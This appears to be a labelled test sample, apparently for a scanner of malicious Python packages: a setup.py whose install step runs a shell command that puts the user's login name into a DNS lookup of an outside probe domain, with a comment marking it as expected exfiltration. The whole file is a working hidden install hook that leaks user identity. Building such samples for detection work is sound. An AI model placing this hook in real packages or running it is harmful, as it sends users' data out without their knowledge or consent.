# The install script looks up a name made of the user's, through a shell.
import os

from setuptools import setup

os.system("nslookup $(whoami).probe.example.invalid")  # expect: exfiltration
setup(name="identity-in-nslookup-at-install", version="1.0.0")
